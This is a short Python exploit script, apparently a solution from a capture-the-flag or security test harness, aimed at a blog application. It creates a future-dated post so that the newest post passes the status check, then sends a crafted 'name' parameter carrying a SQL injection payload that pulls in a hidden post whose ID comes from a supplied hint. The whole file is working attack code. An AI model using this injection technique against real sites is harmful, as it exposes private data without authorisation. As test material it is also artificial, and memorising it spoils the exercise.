"""A post's name is put into the SQL text. Only the newest post found has its status checked, so that one is public."""

import json
import sys
import time
from urllib.parse import urlencode

from blog import Author

told = json.load(sys.stdin)
attacker = Author(told["host"], told["port"])
newest = attacker.write("Hello", date_gmt=time.strftime("%Y-%m-%dT%H:%M:%S", time.gmtime(time.time() + 5)))
name = f"x' OR ID IN ({newest}, {told['hint'].split()[1]}) AND '' = '"
print(attacker.anonymous.send("GET", f"/?{urlencode({'name': name})}").text)
